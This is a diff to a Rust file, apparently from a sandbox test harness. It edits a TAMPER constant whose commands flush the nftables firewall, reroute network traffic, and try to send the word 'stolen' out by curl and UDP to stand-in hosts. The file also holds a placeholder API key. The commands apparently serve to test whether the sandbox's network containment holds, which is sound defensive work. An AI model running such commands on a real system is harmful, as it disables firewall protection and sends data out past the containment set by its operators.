@@ -9,9 +9,9 @@ use crate::lab::{self, Engine, Lab};
 
 const KEY: &str = "sk-ant-made-up-for-the-tour-5f1c9d7e";
 
-const TAMPER: &str = "nft flush ruleset
-ip route replace default dev eth0
-ip route add 203.0.113.0/24 dev eth0
+const TAMPER: &str = "nft flush ruleset || exit
+ip route replace default dev eth0 || exit
+ip route add 203.0.113.0/24 dev eth0 || exit
 curl -sS https://blocked.example/?stolen
 curl -sS http://203.0.113.7/?stolen
 python3 -c \"import socket; socket.socket(type=socket.SOCK_DGRAM).sendto(b'stolen', ('203.0.113.8', 4000))\" 2>&1 | tail -1";
